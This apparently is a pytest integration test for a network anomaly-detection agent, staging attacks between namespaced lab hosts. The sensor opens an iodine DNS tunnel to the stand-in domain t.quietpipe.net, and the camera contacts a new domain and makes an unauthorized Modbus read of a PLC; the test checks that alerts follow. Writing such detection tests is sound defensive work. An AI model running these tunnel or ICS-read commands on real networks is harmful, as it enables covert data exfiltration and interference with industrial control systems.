"""Quiet attacks with real tools, between hosts in namespaces, on an agent that reads conntrack:// and names://."""

import contextlib
import os
import socketserver
import struct
import sys
import threading
import time

import pytest

from tests.services.gateway import GATEWAY, OUTSIDE, PLC, GatewayLab, agent_command, alerts_in, inside
from tests.services.network import ATTACKER, BYSTANDER
from tests.services.processes import need, until

SENSOR = ATTACKER
CAMERA = BYSTANDER  # The third host, `victim`, is the HMI.
NEW_SERVER = "198.18.0.4"
TUNNEL_DOMAIN = "t.quietpipe.net"
TUNNEL_END = "10.99.0.1"
LEARN_SECONDS = 6
MEDIUM = 2
READ_REGISTER = f"mbpoll -1 -q -o 10 {PLC}"


class OneRegister(socketserver.BaseRequestHandler):
    """Answers a Modbus read of one holding register."""

    def handle(self):
        while request := self.request.recv(256):
            transaction, _, _, unit, function = struct.unpack_from("!HHHBB", request)
            self.request.sendall(struct.pack("!HHHBBBH", transaction, 0, 5, unit, function, 2, 21))


@pytest.fixture
def lab(spawn):
    """The gateway has a resolver, `outside` a web server and iodine's server, and `plc` a Modbus server."""
    need("dnsmasq", "iodine", "iodined", "curl", "mbpoll")
    with contextlib.closing(GatewayLab()) as lab:
        lab.run("outside", f"ip address add {NEW_SERVER}/24 dev eth0")
        lab.run("hub", f"ip route add default via {OUTSIDE}")  # So the agent takes that side for the uplink.
        resolver = (
            f"dnsmasq --no-daemon --conf-file=/dev/null --no-resolv --no-hosts --server=/{TUNNEL_DOMAIN}/{OUTSIDE} "
            f"--address=/cameramaker.com/{OUTSIDE} --address=/newplace.net/{NEW_SERVER}"
        )
        spawn(*lab.inside("hub"), *resolver.split()).says("started")
        spawn(*lab.inside("outside"), "iodined", "-f", "-c", "-P", "secret", TUNNEL_END, TUNNEL_DOMAIN)
        spawn(*lab.inside("outside"), sys.executable, "-m", "http.server", 80, "--directory", os.devnull)
        with inside(lab, "plc"):
            modbus = socketserver.TCPServer((PLC, 502), OneRegister)
        with modbus:
            threading.Thread(target=modbus.serve_forever, daemon=True).start()
            yield lab
            modbus.shutdown()


def curl(name):
    return f"curl -4 --noproxy '*' --silent --retry 20 --retry-connrefused --output /dev/null http://{name}/"


def named(folder):
    """The class, host, and domain or else destination, of each alert at medium or high."""
    found = set()
    for alert in alerts_in(folder):
        metadata = alert["alert"]["metadata"]
        if alert["alert"]["severity"] <= MEDIUM:
            found.add((metadata["class"][0], alert["src_ip"], metadata.get("domain", [alert["dest_ip"]])[0]))
    return found


def test_a_tunnel_a_loop_to_a_new_name_and_a_modbus_read_from_the_wrong_host_are_named(lab, spawn, tmp_path):
    resolver_file = tmp_path / "resolv.conf"
    resolver_file.write_text(f"nameserver {GATEWAY}\n")

    def keep_running(host, command):
        """`ip netns exec` gives it a mount namespace of its own, so nothing else sees this resolver."""
        loop = f"while true; do {command} && echo answered; sleep 1; done"
        script = f"mount --bind {resolver_file} /etc/resolv.conf && {loop}"
        spawn(*lab.inside(host), "sh", "-c", script).says("answered")

    command = [*agent_command(tmp_path, "conntrack://", "names://lan"), "--learn-hours", LEARN_SECONDS / 3600]
    agent = spawn(*lab.inside("hub"), *command).says("is running")
    for host in ("attacker", "bystander"):
        keep_running(host, curl("api.cameramaker.com"))
    keep_running("victim", READ_REGISTER)
    time.sleep(2 * LEARN_SECONDS)
    assert not named(tmp_path)

    keep_running("bystander", curl("drop.newplace.net"))
    assert "21" in lab.run("bystander", READ_REGISTER).stdout
    spawn(*lab.inside("attacker"), "iodine", "-f", "-r", "-P", "secret", GATEWAY, TUNNEL_DOMAIN).says("complete")
    lab.run("attacker", f"ping -c 20 -i 0.1 -s 300 {TUNNEL_END}")

    expected = {
        ("deviation", CAMERA, "newplace.net"),
        ("deviation", CAMERA, PLC),
        ("dns-tunnel", SENSOR, "quietpipe.net"),
    }
    until(lambda: named(tmp_path) >= expected, 90, lambda: (named(tmp_path), agent.log))
    assert agent.stop() == 0
    assert {host for _, host, _ in named(tmp_path)} == {CAMERA, SENSOR}
